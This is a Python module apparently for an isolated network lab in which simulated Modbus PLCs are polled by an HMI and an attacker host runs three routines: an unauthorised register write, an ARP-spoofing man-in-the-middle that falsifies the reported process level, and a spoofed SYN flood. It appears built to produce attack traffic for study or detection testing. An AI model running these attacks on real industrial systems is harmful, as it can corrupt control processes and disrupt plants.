"""The programs of the hosts in `netlab`. Each runs in a network namespace of its own."""

import asyncio
import math
import random
import sys
import time

HMI, PLCS, ATTACKER = "192.0.2.20", ("192.0.2.101", "192.0.2.102"), "192.0.2.66"
INTERFACE = "lab0"
LIFETIME_S = 600


def plc():
    from pymodbus.server import StartAsyncTcpServer
    from pymodbus.simulator import DataType, SimData, SimDevice

    async def measure(function, start, address, count, registers, written):
        registers[0] = round(2000 + 300 * math.sin(time.time() / 2) + random.gauss(0, 2))

    device = SimDevice(1, [SimData(0, 8, 7, DataType.REGISTERS)], action=measure)
    asyncio.run(asyncio.wait_for(StartAsyncTcpServer(device), LIFETIME_S))


def hmi():
    from pymodbus.client import ModbusTcpClient

    clients = [ModbusTcpClient(address, timeout=1, retries=9) for address in PLCS]
    while not all(client.connect() for client in clients):
        time.sleep(0.2)
    print("polling", flush=True)
    for _ in range(LIFETIME_S * 10):
        for client in clients:
            client.read_holding_registers(0, count=4)
        time.sleep(0.1 - time.time() % 0.1)


def _begin():
    print(f"began {time.time()}", flush=True)


def write():
    from pymodbus.client import ModbusTcpClient

    with ModbusTcpClient(PLCS[0]) as client:
        _begin()
        client.write_register(5, 999)


def poison():
    """Relay the second PLC's traffic for three seconds, with its level changed."""
    from scapy.all import ARP, IP, TCP, Ether, conf, get_if_hwaddr, getmacbyip

    own, macs = get_if_hwaddr(INTERFACE), {ip: getmacbyip(ip) for ip in (HMI, PLCS[1])}
    wire = conf.L2socket(INTERFACE)

    def announce(is_true):
        for ip, other in (list(macs), list(macs)[::-1]):
            claim = ARP(op=2, psrc=ip, hwsrc=macs[ip] if is_true else own, pdst=other)
            wire.send(Ether(src=own, dst=macs[other]) / claim)

    def relay(frame):
        if frame.dst == own and TCP in frame:
            body = bytes(frame[TCP].payload)
            if frame.sport == 502 and len(body) > 10:
                frame[TCP].load = body[:9] + (3500).to_bytes(2) + body[11:]
            frame.src, frame.dst = own, macs[frame[IP].dst]
            del frame[TCP].chksum
            wire.send(frame)

    _begin()
    for is_true in (False, False, False, True):
        announce(is_true)
        wire.sniff(prn=relay, timeout=1, store=False)


def flood():
    from scapy.all import IP, TCP, Ether, conf, getmacbyip

    wire, link = conf.L2socket(INTERFACE), Ether(dst=getmacbyip(PLCS[1]))
    frames = [
        bytes(link / IP(src=f"198.51.100.{n}", dst=PLCS[1]) / TCP(sport=40000 + n, dport=502))
        for n in range(1, 250)
    ]
    _begin()
    for _ in range(30):
        for frame in frames:
            wire.send(frame)
        time.sleep(0.05)


if __name__ == "__main__":
    globals()[sys.argv[1]]()
